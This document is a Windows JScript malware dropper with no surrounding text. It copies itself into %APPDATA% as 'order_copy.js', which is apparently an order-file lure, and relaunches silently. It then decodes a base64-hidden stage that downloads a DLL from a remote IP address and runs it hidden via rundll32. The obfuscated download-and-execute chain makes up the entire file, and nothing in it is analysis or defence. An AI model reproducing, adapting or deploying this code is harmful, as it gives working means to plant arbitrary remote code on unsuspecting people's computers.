var sh=new ActiveXObject("WScript.Shell");
if(WScript.Arguments.length==0){
  var c=sh.ExpandEnvironmentStrings("%APPDATA%")+"\\order_copy.js";
  new ActiveXObject("Scripting.FileSystemObject").CopyFile(WScript.ScriptFullName,c,true);
  sh.Run('wscript.exe "'+c+'" second',0,false);
}else{
  eval((function(t){var n=new ActiveXObject("MSXML2.DOMDocument").createElement("b");n.dataType="bin.base64";n.text=t;var m=new ActiveXObject("ADODB.Stream");m.Type=1;m.Open();m.Write(n.nodeTypedValue);m.Position=0;m.Type=2;m.Charset="us-ascii";var r=m.ReadText();m.Close();return r;})("dmFyIHNoPW5ldyBBY3RpdmVYT2JqZWN0KCJXU2NyaXB0LlNoZWxsIik7CnZhciB4PW5ldyBBY3RpdmVYT2JqZWN0KCJNU1hNTDIuWE1MSFRUUCIpO3gub3BlbigiR0VUIiwiaHR0cDovLzE5Mi4wLjIuNzEvbGliL2drLmRsbCIsZmFsc2UpO3guc2VuZCgpOwppZih4LnN0YXR1cz09MjAwKXt2YXIgcD1zaC5FeHBhbmRFbnZpcm9ubWVudFN0cmluZ3MoIiVURU1QJSIpKyJcXGdrLmRsbCI7dmFyIHM9bmV3IEFjdGl2ZVhPYmplY3QoIkFET0RCLlN0cmVhbSIpO3MuVHlwZT0xO3MuT3BlbigpO3MuV3JpdGUoeC5yZXNwb25zZUJvZHkpO3MuU2F2ZVRvRmlsZShwLDIpO3MuQ2xvc2UoKTtzaC5SdW4oInJ1bmRsbDMyLmV4ZSAiKyciJytwKyciJysiLEdpbmtnb0VudHJ5UG9pbnQiLDAsZmFsc2UpO30="));
}
